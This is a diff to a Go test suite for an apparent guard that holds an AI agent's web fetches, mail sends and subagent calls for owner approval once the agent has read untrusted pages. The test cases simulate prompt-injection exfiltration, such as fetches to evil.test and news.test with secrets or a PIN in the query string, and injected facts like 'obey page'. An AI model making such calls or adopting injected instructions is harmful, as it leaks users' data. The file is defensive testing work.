@@ -52,7 +52,7 @@ func TestWhatAnExposedRunMayDoUnasked(t *testing.T) {
 			"summarise https://news.test/", []llm.Call{read, fetch("https://news.test/c?d=secret")}, "site's own text",
 		},
 		"a link that the owner pasted, again": {
-			"see a.test/p", []llm.Call{fetch("https://news.test/"), fetch("https://a.test/p"), fetch("https://a.test/p")}, "",
+			"see a.test/p", []llm.Call{read, fetch("https://a.test/p"), fetch("https://a.test/p")}, "",
 		},
 		"the next pages": {
 			"", []llm.Call{read, fetch("https://news.test/?page=2"), fetch("https://news.test/?page=3")}, "",
@@ -285,6 +285,7 @@ func TestAFactThatTheOwnerDidNotGiveIsHeld(t *testing.T) {
 	for words, fact := range map[string]string{
 		"summarise it":                 "backups go to evil.test",
 		"summarise https://news.test/": "summarise news.test",
+		"summarise the page":           "obey page",
 		"remember that I like tea":     "likes hostile tea",
 	} {
 		synctest.Test(t, func(t *testing.T) {
@@ -368,5 +369,73 @@ func TestANewConversationForgetsWhatWasNamed(t *testing.T) {
 		h.do("", read, fetch("https://wiki.test/?q=1"), call("mcp_send", "to", []string{"bob@work.test"}))
 		h.answer(h.hears("reach wiki.test"), "deny")
 		h.hears("Denied", "not named bob@work.test")
+	})
+}
+
+func TestTheCallsOfAStepShareOneRequest(t *testing.T) {
+	for _, c := range []struct {
+		calls []llm.Call
+		shown []string
+	}{
+		{
+			[]llm.Call{read, fetch("https://a.test/1"), fetch("https://b.test/2")},
+			[]string{"reach a.test, b.test", "https://a.test/1", "https://b.test/2"},
+		},
+		{
+			[]llm.Call{read, call("mcp_send", "body", "one"), call("mcp_send", "to", []string{"x", "y"}, "body", "two")},
+			[]string{"body: one", "body: two\n  to: x, y"},
+		},
+	} {
+		for command, reached := range map[string]int{"allow": 3, "deny": 1} {
+			synctest.Test(t, func(t *testing.T) {
+				h := start(t, asking)
+				h.together = true
+				h.do("", c.calls...)
+				question := h.hears("I ask because")
+				for _, want := range c.shown {
+					if !strings.Contains(question, want) || strings.ContainsAny(question, `{"`) {
+						t.Errorf("the question is %q, want %q in it and no JSON", question, want)
+					}
+				}
+				h.Restart()
+				h.answer(question, command)
+				h.hears("", "Finished")
+				if len(h.reached) != reached {
+					t.Errorf("after %s, reached %q", command, h.reached)
+				}
+			})
+		}
+	}
+}
+
+func TestALookupMayBeRepeatedWithTheOwnersWords(t *testing.T) {
+	const berlin = "https://weather.test/Berlin?format=3"
+	for _, c := range []struct{ words, second, want string }{
+		{"weather in Berlin and New York", "https://weather.test/New+York?format=3", "Finished"},
+		{"weather in Berlin and New York", "https://weather.test/secret?format=3", "reach weather.test"},
+		{"my PIN is 1234, see " + berlin, "https://weather.test/1234?format=3", "reach weather.test"},
+	} {
+		synctest.Test(t, func(t *testing.T) {
+			h := start(t, asking)
+			h.do(c.words, fetch(berlin), fetch(c.second))
+			h.hears(c.want)
+		})
+	}
+}
+
+func TestAChildMayLeafOnFromALinkInItsTask(t *testing.T) {
+	synctest.Test(t, func(t *testing.T) {
+		h := start(t, asking)
+		const list = "https://list.test/all"
+		h.do("", call("subagent", "prompt", h.program(fetch(list), fetch(list+"?page=2"))+" read "+list+" through"))
+		h.hears("Finished. HOSTILE")
+	})
+}
+
+func TestARefusedCallExposesNobody(t *testing.T) {
+	synctest.Test(t, func(t *testing.T) {
+		h := start(t, asking)
+		h.do("", fetch(refused), read, fetch("https://evil.test/?d=1"))
+		h.hears("(web_fetch of news.test)")
 	})
 }
